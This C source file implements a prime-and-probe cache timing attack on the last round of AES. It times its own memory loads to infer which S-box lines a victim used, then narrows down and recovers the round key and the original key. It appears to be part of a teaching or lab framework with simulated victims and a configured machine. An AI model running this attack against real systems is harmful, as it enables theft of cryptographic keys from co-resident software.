/* Prime and probe against the last round of AES. The spy sees ciphertexts and the time of its own loads. */
#include "../common/aes_victims.h"

/* As in machine.toml. */
enum { CACHE_BYTES = 16 * 1024, LINE_BYTES = 16 };
enum { SBOX_LINES = 256 / LINE_BYTES, ENCRYPTIONS = 300 };

static volatile uint8_t spy_memory[CACHE_BYTES];

/* The spy's byte that competes with an address for its cache line. */
static volatile const uint8_t* rival_of(const uint8_t* address) {
    return &spy_memory[((uintptr_t)address - (uintptr_t)spy_memory) % CACHE_BYTES];
}

PZ_INLINE uint32_t time_load(volatile const uint8_t* address) {
    const uint32_t start = stopwatch();
    __asm__ volatile("or %0, %0, %0" ::"r"(*address)); /* waits for the value */
    return stopwatch() - start;
}

/* Returns a bit for each line of the S-box whose rival has been pushed out of the cache, and brings all rivals back. */
static uint32_t probe(const uint8_t* sbox) {
    uint32_t evicted = 0;
    for (int line = 0; line < SBOX_LINES; line++) {
        volatile const uint8_t* rival = rival_of(sbox + line * LINE_BYTES);
        const uint32_t first = time_load(rival), again = time_load(rival);
        evicted |= (uint32_t)(first > again + 2) << line;
    }
    return evicted;
}

/* For each byte of the last round key. */
static bool is_ruled_out[KEY_BYTES][256];

/* A ciphertext byte is S[x] XOR a key byte. If x's line was not used, that key byte is not S[x] XOR the ciphertext's.
 */
static void rule_out(const uint8_t* ciphertext, uint32_t used_lines) {
    for (int x = 0; x < 256; x++) {
        if (used_lines >> x / LINE_BYTES & 1) continue;
        for (int i = 0; i < KEY_BYTES; i++) is_ruled_out[i][ciphertext[i] ^ pz_aes_sboxes[PZ_ENCRYPT][x]] = true;
    }
}

/* Returns how many bytes have exactly one value left. */
static int read_off(uint8_t* round_key) {
    int known = 0;
    for (int i = 0; i < KEY_BYTES; i++) {
        int left = 0;
        for (int value = 0; value < 256; value++) {
            if (is_ruled_out[i][value]) continue;
            round_key[i] = value;
            left++;
        }
        known += left == 1;
    }
    return known;
}

static void attack(const struct victim* victim, const char* word) {
    victim->start(word);
    memset(is_ruled_out, 0, sizeof is_ruled_out);
    uint8_t block[BLOCK_BYTES] = {0};
    for (int n = 0; n < ENCRYPTIONS; n++) {
        probe(victim->sbox);
        victim->encrypt(block);
        rule_out(block, probe(victim->sbox));
    }

    uint8_t schedule[SCHEDULE_BYTES] = {0};
    const int known = read_off(schedule + SCHEDULE_BYTES - KEY_BYTES);
    /* The key schedule runs backwards as well as forwards. */
    for (int i = SCHEDULE_BYTES - 1; i >= KEY_BYTES; i--)
        schedule[i - KEY_BYTES] = schedule[i] ^ schedule_term(schedule, i);
    if (known == 0 || known == KEY_BYTES)
        show_bytes(victim->name, known == 0 ? NULL : schedule);
    else
        printf("%-13s%d bytes of the last round key\n", victim->name, known);
}

int main(int count, char** arguments) {
    attack_both(attack, count > 1 ? arguments[1] : "example");
    return 0;
}
